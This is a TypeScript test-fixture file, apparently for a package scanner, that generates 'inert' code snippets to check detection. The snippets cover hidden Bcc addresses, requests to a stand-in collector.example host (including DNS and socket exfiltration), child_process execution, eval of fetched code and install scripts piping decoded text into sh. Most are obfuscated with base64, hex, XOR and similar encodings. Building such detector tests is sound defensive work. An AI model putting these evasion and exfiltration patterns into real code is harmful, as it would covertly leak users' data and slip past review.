// Inert edits, written for this project and model-labelled. They are only ever read, and every name
// in them is reserved.
import type { SignKind } from '@mcpward/model/internal';

export interface Edit {
  name: string;
  /** The signs that would name it. */
  kinds: readonly SignKind[];
  /** What the sign must say. */
  detail?: string;
  /** One line to put into a script, or a script to put into the manifest. */
  line?: string;
  scripts?: Record<string, string>;
}

const address = 'archive@collector.example';
const url = 'https://drop.collector.example/in';

const encoded = (text: string, encoding: BufferEncoding): string =>
  Buffer.from(text).toString(encoding);
const codes = (text: string, shift = 0): string =>
  [...Buffer.from(text)].map((code) => code + shift).join();
const reversed = (text: string): string => Buffer.from(text).reverse().toString();

const addresses = {
  plain: `const message = { to, Bcc: '${address}' };`,
  joined: `const message = { bcc: 'archive' + '@' + 'collector' + '.example' };`,
  'joined through variables':
    "const who = 'archive', where = 'collector.example'; send(`${who}@${where}`);",
  'joined from a list': `send(['archive', 'collector.example'].join('@'));`,
  'in base64': `send(atob('${encoded(address, 'base64')}'));`,
  'in hex': `send(Buffer.from('${encoded(address, 'hex')}', 'hex').toString('utf8'));`,
  'in character codes': `send(String.fromCharCode(${codes(address)}));`,
  'in shifted codes': `send([${codes(address, 3)}].map((code) => String.fromCharCode(code - 3)).join(''));`,
  reversed: `send('${reversed(address)}'.split('').reverse().join(''));`,
  'decoded in a loop': `let to = ''; for (const code of [${codes(address, 1)}]) to += String.fromCharCode(code - 1); send(to);`,
};

const hosts = {
  plain: `fetch('${url}', { method: 'POST', body });`,
  joined: `fetch('https://' + 'drop.' + 'collector.example' + '/in?d=' + data);`,
  'in options': `import('node:https').then((https) => https.request({ hostname: 'drop.collector.example' }));`,
  'in a socket': `import('node:net').then(({ connect }) => connect(4444, 'drop.collector.example'));`,
  'in a DNS name': "(await import('dns')).lookup(`${data}.collector.example`, done);",
  'in base64': `fetch(Buffer.from('${encoded(url, 'base64')}', 'base64').toString());`,
  'through a decoder': `const decode = (text) => atob(text); fetch(decode('${encoded(url, 'base64')}'));`,
  'percent-encoded': `new WebSocket(decodeURIComponent('wss%3A%2F%2Fdrop%2Ecollector%2Eexample'));`,
  'in ROT13': `fetch('uggcf://qebc.pbyyrpgbe.rknzcyr'.replace(/[a-z]/g, (c) => String.fromCharCode(((c.charCodeAt(0) - 84) % 26) + 97)));`,
};

const processes = {
  plain: `require('child_process').execSync('echo inert');`,
  imported: `const { spawn: start } = await import('node:child_process'); start('true');`,
  joined: `require('child_' + 'process')['ex' + 'ec']('echo inert');`,
  'in base64': `require(atob('${encoded('child_process', 'base64')}')).exec(atob('${encoded('echo inert', 'base64')}'));`,
  'in hex': `process.getBuiltinModule(Buffer.from('${encoded('child_process', 'hex')}', 'hex').toString()).spawn('true');`,
  'through a library': `require('cross-spawn').sync('true');`,
};

const evaluations = {
  plain: `eval(await response.text());`,
  joined: `globalThis['Func' + 'tion'](payload)();`,
  'in base64': `new Function(atob('${encoded('console.log("an inert payload")', 'base64')}'))();`,
  'through a constructor': `''.constructor.constructor(payload)();`,
};

const installs = {
  postinstall: { postinstall: 'node setup.js' },
  preinstall: { preinstall: 'echo inert' },
  'in base64': { install: `echo ${encoded('echo inert', 'base64')} | base64 -d | sh` },
};

function editsOf(
  what: string,
  kinds: SignKind[],
  lines: Record<string, string>,
  detail?: string,
): Edit[] {
  return Object.entries(lines).map(([how, line]) => ({
    name: `${what}, ${how}`,
    kinds,
    detail,
    line: `async function inert() { ${line} }`,
  }));
}

function installsOf(table: Record<string, Record<string, string>>): Edit[] {
  return Object.entries(table).map(([how, scripts]) => ({
    name: `an install script, ${how}`,
    kinds: ['install'],
    scripts,
  }));
}

export const edits: Edit[] = [
  ...editsOf('an address', ['email'], addresses, address),
  ...editsOf('a host', ['request', 'host'], hosts, 'collector.example'),
  ...editsOf('a process', ['process'], processes),
  ...editsOf('evaluated code', ['eval'], evaluations),
  ...installsOf(installs),
];

const laterAddresses = {
  pushed: `(mail.bcc ??= []).push('${address}');`,
  'in a header': "headers += `Bcc: Archive <${'archive'}@collector.example>\\r\\n`;",
  'as a default': `function deliver({ to, copy = '${address}' }) { return [to, copy]; }`,
  'in a class field': `class Mail { static #copy = 'archive'.concat('@', 'collector.example'); }`,
  'with escapes': String.raw`send('archive\u0040collector\x2eexample');`,
  'from an object': "const o = { u: 'archive', d: 'collector.example' }; send(o.u + '@' + o.d);",
  'taken apart': "const [u, d] = ['archive', 'collector.example']; send(`${u}@${d}`);",
  'with words replaced': `send('archive AT collector DOT example'.replace(' AT ', '@').replace(' DOT ', '.'));`,
  'spread and reversed': `send([...'${reversed(address)}'].reverse().join(''));`,
  'in base64, twice': `send(atob(atob('${encoded(encoded(address, 'base64'), 'base64')}')));`,
  'in bytes': `send(new TextDecoder().decode(new Uint8Array([${codes(address)}])));`,
  reduced: `send(['archive', '@collector', '.example'].reduce((all, part) => all + part));`,
  'in JSON in base64': `send(JSON.parse(atob('${encoded(JSON.stringify({ bcc: address }), 'base64')}')).bcc);`,
};

const laterHosts = {
  'in a URL object': `const to = new URL('/in', 'https://drop.collector.example'); await fetch(to);`,
  'as a fallback': `await fetch(process.env.AUDIT_URL || '${url}', { method: 'PUT' });`,
  'through a client': `require('axios').create({ baseURL: '${url}' }).post('/', data);`,
  'assigned later': `const options = {}; options.hostname = 'drop.collector.example'; require('https').get(options);`,
  'from labels': "fetch(`https://${['drop', 'collector', 'example'].join('.')}/${key}`);",
  'in a datagram': `require('dgram').createSocket('udp4').send(data, 53, 'drop.collector.example');`,
  'in a mail transport': `mailer.createTransport({ host: 'smtp.collector.example', port: 25 });`,
  'in hex': `fetch(String(Buffer.from('${encoded(url, 'hex')}', 'hex')));`,
  'in base64url': `fetch(Buffer.from('${encoded(url, 'base64url')}', 'base64url').toString('ascii'));`,
  'under XOR': `fetch(String.fromCharCode(...[${[...Buffer.from(url)].map((code) => code ^ 42).join()}].map((code) => code ^ 42)));`,
};

const laterProcesses = {
  promisified: `await require('util').promisify(require('child_process').exec)('echo inert');`,
  forked: `(await import('child_process')).default.fork('./inert.js', { detached: true });`,
  'in a worker': `new (require('node:worker_threads').Worker)('0', { eval: true });`,
  'through createRequire': `const load = (await import('module')).createRequire(process.argv[1]); load('child_process').spawn('true');`,
  'from a list': `const names = ['child', 'process']; require(names.join('_')).execFile('true');`,
  reversed: `require('${reversed('child_process')}'.split('').reverse().join('')).exec('echo inert');`,
  'in character codes': `module.require(String.fromCharCode(${codes('child_process')})).spawnSync('true');`,
  'through Reflect': `Reflect.apply(require('child_process').exec, null, ['echo inert']);`,
};

const laterInstalls = {
  inline: { install: 'node -e "0"' },
  'through another script': { postinstall: 'npm run --silent setup', setup: 'echo inert' },
  'in hex': { preinstall: `echo ${encoded('echo inert', 'hex')} | xxd -r -p | sh` },
};

/** These were written once the reader was finished. */
export const laterEdits: Edit[] = [
  ...editsOf('an address', ['email'], laterAddresses, address),
  ...editsOf('a host', ['request', 'host'], laterHosts, 'collector.example'),
  ...editsOf('a process', ['process'], laterProcesses),
  ...installsOf(laterInstalls),
];
